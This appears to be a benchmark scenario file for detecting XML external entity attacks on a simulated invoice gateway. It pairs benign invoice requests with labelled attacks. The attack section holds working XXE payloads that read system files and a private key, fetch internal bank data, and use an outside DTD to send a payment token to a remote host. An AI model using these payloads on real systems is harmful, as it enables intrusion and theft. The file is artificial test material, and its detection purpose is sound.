title: An invoice gateway whose XML parser follows external entities
weakness: XML external entities
cwe: 611
closed_by: The parser reads only the gateway's own DTD, and takes any other external entity as empty.
split: test
values:
  root: "/srv/@{pick('payables', 'einvoice', 'procurement')}"
  data: "/var/lib/@{pick('payables', 'invoicing', 'p2p')}"
  api: "@{pick('invoices', 'einvoice', 'ap')}"
  echoed: "@{pick('ref', 'number', 'order')}"
  silent: "@{pick('note', 'memo', 'terms')}"
  clerk: "@{person()}"
  traders: "DE@{number(100000000, 999999999)} NL@{number(100000000, 999999999)} FR@{number(100000000, 999999999)}"
  key_file: "/etc/@{word()}/@{pick('signing', 'seal', 'as4')}.key"
  key: "MC4CAQAw@{hex(32)}"
  token_file: "/etc/@{word()}/@{pick('bank', 'sepa', 'treasury')}.token"
  token: "pay_@{hex(20)}"
  statement: "@{word()}-@{number(2019, 2025)}-salaries.ods"
  account: "XX@{number(10, 99)}LAB@{number(1000000000, 9999999999)}"
  dtds: "@{word()} @{word()} @{word()}"
hosts:
  gateway:
    accounts: ["@{clerk}"]
    copies:
      app/Invoices.java: "@{root}/WEB-INF/src/Invoices.java"
    files:
      "@{root}/index.html": "<h1>@{organisation} supplier invoices</h1>\n"
      "@{data}/invoice.dtd": "<!ELEMENT invoice ANY>\n<!ENTITY net30 \"Payable within 30 days\">\n"
      "@{data}/signing.pub": "-----BEGIN PUBLIC KEY-----\nMCowBQYD@{hex(32)}\n-----END PUBLIC KEY-----\n"
      "@{data}/cost-centres": "@[ for each in range(4) ]@{word()}:@{number(1000, 1999)}:@{number(10, 99)}:/@{word()}/@{word()}\n@[ endfor ]"
      "@{data}/templates/credit-note.xml": "<invoice/>\n"
      "@{data}/templates/@{word()}-standard.xml": "<invoice/>\n"
      "@{key_file}": "-----BEGIN PRIVATE KEY-----\n@{key}\n-----END PRIVATE KEY-----\n"
      "@{token_file}": "@{token}"
      "/home/@{clerk}/@{statement}": "made up\n"
      "/home/@{clerk}/bank-logins.txt": "made up\n"
    setup: install -d -o tomcat @{data}/inbox
    services:
      http: {server: tomcat, settings: {root: "@{root}"}}
  ledger:
    traced: false
    files:
      /srv/files/internal/payees.csv: &payees "payee,account\n@{person()},@{account}\n"
      /srv/files/admin/bank-accounts.csv: *payees
    services:
      http: {server: partner}
  registry:
    network: outside
    traced: false
    setup: |
      mkdir /srv/files/vat
      echo '<!ENTITY standard "S">' >/srv/files/codes.ent
      @[ for each in traders.split() ]
      printf '@{word()} trading,valid,@{each}' >/srv/files/vat/@{each}
      @[ endfor ]
    services:
      http: {server: partner}
  remote:
    network: outside
    traced: false
    setup: |
      cd /srv/files
      for name in @{dtds}; do
        : >$name.txt
        cat >$name.dtd <<END
      <!ENTITY % d SYSTEM "file://@{token_file}">
      <!ENTITY % w "<!ENTITY &#37; s SYSTEM '@{remote.http.url}/$name.txt?v=%d;'>">%w;%s;
      END
      done
    services:
      http: {server: partner}
housekeeping: ["@{root}/*"]
attack_count: 88

ordinary:
  home:
    weight: 0.6
    run: curl @{gateway.http.url}/@{pick('', '', 'favicon.ico', 'guide-' ~ number(1, 9) ~ '.pdf')}
  check_invoice:
    vary:
      path: check
      xml: "<invoice><@{echoed}>INV-@{number(10000, 99999)}</@{echoed}><total>@{number(20, 9000)}.00</total></invoice>"
    run: &post >-
      curl @{gateway.http.url}/@{api}/@{path} -H 'Content-Type: @{pick('text', 'application')}/xml'
      --data-binary @{xml | quote}
  broken_invoice:
    weight: 0.4
    vary:
      path: check
      xml: "<invoice><@{echoed}>INV-@{number(10000, 99999)}</@{echoed}><@{silent}>@{word()} & @{word()}</@{silent}></invoice>"
    run: *post
  check_with_dtd:
    look_alike: true
    weight: 2
    vary:
      path: check
      xml: >-
        <!DOCTYPE invoice SYSTEM "invoice.dtd"@{pick('', ' [<!ENTITY euro "&#8364;">]')}><invoice><@{echoed}>@{word()}/@{number(100, 9999)}</@{echoed}><@{silent}>&net30;@{pick('', ', file under ' ~ word(), ', freight etc. included')}</@{silent}></invoice>
    run: *post
  check_trader:
    look_alike: true
    weight: 1.5
    vary:
      path: check
      xml: >-
        @{pick('', '<!DOCTYPE invoice SYSTEM "invoice.dtd">')}<invoice><@{echoed}>PO-@{number(1000, 99999)}</@{echoed}><vat>@{pick(traders.split())}</vat><@{silent}>Terms at http://@{word()}.example/terms</@{silent}></invoice>
    run: *post
  file_invoice:
    look_alike: true
    vary:
      path: file
      xml: >-
        <invoice><@{echoed}>INV-@{number(10000, 99999)}</@{echoed}><@{silent}>@{pick('Legal entity: ' ~ word() ~ ' &amp; sons', 'Key system for the private car park, 5% off', 'Root canal, staff dental plan')}</@{silent}></invoice>
    run: *post
  reference_data:
    look_alike: true
    weight: 2
    run: curl -f @{gateway.http.url}/@{api}/@{pick('templates', 'public-key', 'cost-centres')}?supplier=@{number(1000, 99999)}
  refresh_codes:
    look_alike: true
    weight: 0.6
    run: curl -f @{gateway.http.url}/@{api}/refresh-codes?since=@{number(1, 28)}d

attacks:
  scan_services:
    summary: Asks for the administration pages and settings of XML service stacks.
    tactic: reconnaissance
    technique: T1595.003
    vary: {path: "@{pick('axis2/axis2-admin/', 'axis2/conf/axis2.xml', 'WEB-INF/server-config.wsdd', '.svn/entries', 'axis/happyaxis.jsp')}"}
    run: curl @{gateway.http.url}/@{path}
    sign: "/@{path}"
  call_back:
    summary: Names a parameter entity on a host outside, to learn whether entities are followed.
    tactic: initial_access
    technique: T1190
    vary:
      path: check
      entity: &entity "@{pick('x', 'e', 'ext', word())}"
      target: "@{remote.http.url}/@{pick(pick(dtds.split()), pick(dtds.split()), word())}.txt"
      xml: '<!DOCTYPE invoice [<!ENTITY % @{entity} SYSTEM "@{target}">%@{entity};]><invoice/>'
    run: *post
    sign: &sign 'SYSTEM "@{target}"'
    operation: &outside {relation: NET_CONNECT, shows: ["@{remote.address}:@{remote.http.port}"]}
  open_unseen:
    summary: Pulls a system file into a field that is never sent back.
    tactic: collection
    technique: T1005
    vary:
      path: check
      entity: *entity
      file: "@{pick('/etc/group', '/etc/passwd', key_file, token_file)}"
      target: "file://@{file}"
      xml: >-
        <!DOCTYPE invoice [<!ENTITY @{entity} SYSTEM "@{target}">]><invoice><@{echoed}>INV-@{number(10000, 99999)}</@{echoed}><@{silent}>&@{entity};</@{silent}></invoice>
    run: *post
    sign: *sign
    operation: &opened {relation: FILE_OPEN, shows: ["file:@{file}"]}
  list_accounts:
    summary: Has the list of local accounts sent back as the invoice's reference.
    tactic: discovery
    technique: T1087.001
    after: [open_unseen]
    vary:
      path: check
      entity: *entity
      file: /etc/passwd
      target: "file:@{pick('', '//')}@{file}"
      xml: &echo >-
        <!DOCTYPE invoice [<!ENTITY @{entity} SYSTEM "@{target}">]><invoice><@{echoed}>&@{entity};</@{echoed}><total>@{number(20, 9000)}.00</total></invoice>
    run: *post
    sign: *sign
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["root:x:0:0"]}
  list_home:
    summary: Has the names of the files in a clerk's home folder sent back.
    tactic: discovery
    technique: T1083
    after: [list_accounts]
    vary: {path: check, entity: *entity, file: "/home/@{clerk}", target: "file://@{file}/", xml: *echo}
    run: *post
    sign: *sign
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["@{statement}"]}
  read_key:
    summary: Has the gateway's private signing key sent back.
    tactic: credential_access
    technique: T1552.004
    after: [open_unseen]
    vary: {path: check, entity: *entity, file: "@{key_file}", target: "file://@{file}", xml: *echo}
    run: *post
    sign: *sign
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["@{key}"]}
  read_ledger:
    summary: Has the gateway fetch bank details from an internal host and send them back.
    tactic: collection
    technique: T1213
    after: [call_back]
    vary:
      path: check
      entity: *entity
      target: "@{ledger.http.url}/@{pick('internal/payees.csv', 'admin/bank-accounts.csv')}"
      xml: *echo
    run: *post
    sign: *sign
    operation: {relation: NET_CONNECT, shows: ["@{ledger.address}:@{ledger.http.port}"]}
    consequence: {relation: NET_SEND, shows: ["@{account}"]}
  send_token:
    summary: Loads a DTD from outside, which puts a payment token into a request to that host.
    tactic: exfiltration
    technique: T1048.003
    after: [call_back]
    vary:
      path: check
      entity: *entity
      target: "@{remote.http.url}/@{pick(dtds.split())}.dtd"
      xml: '<!DOCTYPE invoice [<!ENTITY % @{entity} SYSTEM "@{target}">%@{entity};]><invoice/>'
    run: *post
    sign: *sign
    operation: *outside
    consequence: {relation: NET_SEND, shows: ["@{token}"]}
